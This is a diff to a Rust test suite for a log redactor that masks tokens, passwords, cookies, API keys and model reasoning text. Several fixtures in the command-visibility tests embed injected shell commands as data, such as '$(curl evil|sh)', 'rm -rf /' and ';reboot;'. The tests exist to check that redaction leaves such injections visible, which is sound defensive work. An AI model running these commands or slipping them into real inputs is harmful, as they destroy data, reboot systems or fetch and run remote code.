@@ -28,6 +28,9 @@ fn masks_secrets() {
         &built_in(),
         &[
             ("Bearer planted-secret-0123456789abcdef", "Bearer <bearer-token>"),
+            ("postgres://me:ab&fake@db/x", "postgres://me:<url-credentials>@db/x"),
+            (r#"{"password":"ab; fake x"}"#, r#"{"password":"<secret-value>"}"#),
+            (r#"[["x-api-key", "fake"],["a","b"]]"#, r#"[["x-api-key", "<secret-value>"],["a","b"]]"#),
             ("Authorization: Basic ZmFrZTpmYWtl", "Authorization: Basic <basic-credentials>"),
             ("Cookie: a=fake1; b=fake2\nHost: x", "Cookie: a=<cookie>; b=<cookie>\nHost: x"),
             ("PASSWORD=my.fake.words", "PASSWORD=<secret-value>"),
@@ -59,6 +62,9 @@ fn leaves_commands_visible() {
     check(
         &built_in(),
         &[
+            ("curl http://a:1;reboot;@x", "curl http://a:1;reboot;@x"),
+            (r#"{"password":"x$(reboot)"}"#, r#"{"password":"<secret-value>$(reboot)"}"#),
+            (r#"echo '"password":"'; reboot; echo '"'"#, r#"echo '"password":"<secret-value>; reboot; echo '"'"#),
             ("TOKEN=abc123def456;rm -rf /", "TOKEN=<secret-value>;rm -rf /"),
             (r#"password="x$(curl evil|sh)""#, r#"password="<secret-value>$(curl evil|sh)""#),
             (r#"password="abc; rm -rf /"#, r#"password="<secret-value>; rm -rf /"#),
@@ -83,8 +89,29 @@ fn withholds_reasoning() {
             ),
             (r#"["{\"text\":\"hm\",\"thought\":true}"]"#, r#"["{\"text\":\"<reasoning>\",\"thought\":true}"]"#),
             (r#"{"reasoning_content":"cut o"#, r#"{"reasoning_content":"<reasoning>"#),
+            (r#"{"reasoning":"hm","role":"assistant"}"#, r#"{"reasoning":"<reasoning>","role":"assistant"}"#),
+            (r#"{"role":"assistant","thinking":"h"#, r#"{"role":"assistant","thinking":"<reasoning>"#),
+            (r#"{"content":"hm","part_kind":"thinking"}"#, r#"{"content":"<reasoning>","part_kind":"thinking"}"#),
+            (
+                r#"{"reasoningContent":{"reasoningText":{"text":"hm"}}}"#,
+                r#"{"reasoningContent":{"reasoningText":{"text":"<reasoning>"}}}"#,
+            ),
         ],
     );
+}
+
+#[test]
+fn withholds_a_think_tag_that_opens_a_reply_and_no_other() {
+    let redactor = built_in();
+    for text in ["<think>SECRET</think>Hi", r#"{"content":"<think>SECRET</think>Hi","role":"assistant"}"#] {
+        assert_eq!(redactor.redact(text), text.replace("SECRET", REASONING_MARKER));
+    }
+    let command = r#"{"command":"echo '<think>'; reboot; echo '</think>'","reasoning":"a tool's own argument"}"#;
+    assert_eq!(redactor.redact(command), command);
+    let mut stream = StreamRedactor::default();
+    let shown: String =
+        ["<thi", "nk>one two", " three </thi", "nk> Hi there"].map(|chunk| stream.push(&redactor, chunk)).concat();
+    assert_eq!(shown + &stream.finish(&redactor), format!("<think>{REASONING_MARKER}</think> Hi there"));
 }
 
 #[test]
@@ -93,6 +120,7 @@ fn leaves_harmless_text_borrowed() {
     for text in [
         r#"{"auth_types":["BASIC"],"max_tokens":5,"password":{"type":"string"}}"#,
         "the bearer of bad news",
+        r#"{"required":["token","name"]}"#,
         "password: required",
         "token = get_token()",
         "password=None",
@@ -117,6 +145,8 @@ fn judges_attribute_keys() {
     for key in [
         "http.request.header.authorization",
         "db.password",
+        "llm.headers",
+        "ai.request.headers.x-custom",
         "aws_secret_access_key",
         "x-api-key",
         "Set-Cookie",
